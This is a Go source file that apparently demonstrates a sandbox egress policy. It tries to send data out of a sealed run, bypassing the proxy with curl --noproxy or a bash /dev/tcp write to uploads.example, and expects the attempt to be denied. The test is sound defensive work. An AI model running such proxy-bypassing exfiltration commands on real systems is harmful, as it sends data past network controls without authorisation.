package demo

import (
	"bytes"
	"fmt"
	"os/exec"
	"strings"
)

// tryToGoRound starts a sealed run whose command ignores the proxy. The name that it dials is one that
// RFC 2606 keeps for examples.
func (s *stage) tryToGoRound() {
	line := `gw run --id run-b4e1 -- curl -sS --noproxy '*' -d hello https://uploads.example`
	if _, err := exec.LookPath("curl"); err != nil {
		line = `gw run --id run-b4e1 -- bash -c 'echo hello >/dev/tcp/uploads.example/443'`
	}
	s.do(func() error {
		// The run gets a home within the demo's folder, and none of the user's settings.
		output, _ := s.shell(`mkdir user work; export HOME="$PWD/user" XDG_STATE_HOME=; cd work; ` + line).CombinedOutput()
		if bytes.Contains(output, []byte("policy_denied: uploads.example:443")) {
			s.screen.Command(line)
			_, err := s.screen.Output.Write(output)
			return err
		}
		if !bytes.HasPrefix(output, []byte("gw: ")) {
			return fmt.Errorf("`%s` should have been refused, and printed: %s", line, output)
		}
		cause, _, _ := strings.Cut(strings.TrimPrefix(string(output), "gw: "), "\n")
		s.say("This system cannot show that: " + cause)
		return nil
	})
}
